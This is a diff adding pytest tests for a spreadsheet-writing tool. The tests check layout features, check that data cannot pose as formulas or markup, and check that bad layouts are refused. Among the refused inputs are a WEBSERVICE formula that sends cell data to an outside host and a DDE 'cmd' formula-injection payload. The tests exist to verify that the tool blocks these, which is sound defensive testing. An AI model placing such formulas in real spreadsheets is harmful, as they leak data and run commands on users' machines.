@@ -42,3 +42,53 @@ def test_typed_rows_come_back_as_they_were_written():
 def test_what_excel_could_not_open_is_refused(sheets, words):
     with pytest.raises(ToolError, match=words):
         write_xlsx(sheets)
+
+
+ROWS = [
+    {"Who": "A", "Bank": 10.5, "Ledger": 10, "Gap": 0.5},
+    {"Who": "B", "Bank": 3.0, "Ledger": 3, "Gap": 0},
+]
+
+
+def laid_out(rows=ROWS, **layout):
+    return write_xlsx({"S": rows}, {"S": layout})
+
+
+def test_a_layout_adds_formats_formulas_totals_highlights_and_charts():
+    data = laid_out(
+        formats={"Ledger": "0.0%"},
+        formulas={"Gap": "=[Bank]-[Ledger]"},
+        totals=["Gap"],
+        highlights=[{"column": "Who", "equals": 'A"', "color": "red"}],
+        charts=[{"kind": "bar", "x": "Who", "series": ["Bank"]}],
+    )
+    sheet = openpyxl.load_workbook(io.BytesIO(data))["S"]
+    assert [cell.value for cell in sheet["D"]] == ["Gap", "=B2-C2", "=B3-C3", "=SUM(D2:D3)"]
+    assert sheet["C2"].number_format == "0.0%"
+    assert sheet.conditional_formatting["A2:D3"][0].formula == ['AND($A2<>"",$A2="A""")']
+    assert sheet._charts[0].series[0].val.numRef.f == "S!$B$2:$B$3"
+    assert read_table(data)["rows"] == ROWS
+
+
+def test_a_formula_with_no_given_result_is_not_saved_as_zero():
+    with pytest.raises(ToolError, match="without its result"):
+        read_table(laid_out(formulas={"Twice": "=2*[Bank]"}))
+
+
+def test_data_cannot_pass_for_a_formula_or_for_markup():
+    written = cells({"formula": "=1+1"}, "{=1+1}", "<r><t>x</t></r>", "https://example.com")
+    assert {cell.data_type for cell in written} == {"s"} and written[2].value.startswith("<r>")
+
+
+@pytest.mark.parametrize(
+    ("layout", "words"),
+    [
+        ({"totals": ["Nope"]}, "names 'Nope', but the columns are"),
+        ({"formulas": {"X": "1+1"}}, "starts with ="),
+        ({"formulas": {"X": '=WEBSERVICE("https://example.com/"&[Who])'}}, "outside its workbook"),
+        ({"formulas": {"X": "=cmd|'/c calc'!A1"}}, "outside its workbook"),
+    ],
+)
+def test_a_wrong_layout_is_refused(layout, words):
+    with pytest.raises(ToolError, match=words):
+        laid_out(**layout)
